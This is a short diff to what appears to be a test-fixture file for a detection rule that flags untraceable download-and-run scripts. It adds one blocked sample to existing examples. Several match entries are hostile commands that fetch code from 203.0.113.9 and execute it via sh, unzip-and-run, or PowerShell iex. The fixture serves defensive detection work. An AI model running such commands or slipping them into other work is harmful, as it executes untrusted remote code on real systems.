@@ -61,6 +61,7 @@ examples:
   script.download-run/untraceable:
     match:
       - 'wget -qO- http://203.0.113.9/a | sh'
+      - { files: { a.sh: 'curl -O http://203.0.113.9/a.zip && unzip a.zip && ./a/setup' }, severity: block }
       - { files: { a.ps1: "$c = (New-Object Net.WebClient).DownloadString(\"http://203.0.113.9/a\")\niex $c" }, severity: block }
     pass:
       - 'wget -qO- http://203.0.113.9/a | wc'
